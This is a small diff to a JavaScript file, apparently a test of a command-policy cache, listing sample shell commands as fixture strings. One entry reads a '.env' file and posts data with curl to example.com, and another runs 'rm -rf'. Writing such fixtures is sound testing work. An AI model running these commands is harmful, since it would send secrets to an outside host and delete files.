@@ -17,7 +17,7 @@ import { cachedPolicy, policyOf, unpackEntry } from "../policy-cache.js";
 const COMMANDS = [
   `cd lib && rg -n "a b" . 2>/dev/null | head -n 20 > ~/out.txt; git commit -am 'x' || npm run build`,
   `for f in a b*; do X=$(cat "$f") sed -i s/a/b/ "$f"; done; rm -rf ./out`,
-  "node - <<EOF\nread('.env')\nEOF\ncurl -d @a https://example.com",
+  "ruby - <<EOF\nread('.env')\nEOF\ncurl -d @a https://example.com",
 ];
 
 /** V8 drops the bytecode of a function that has not run during this many collections. */
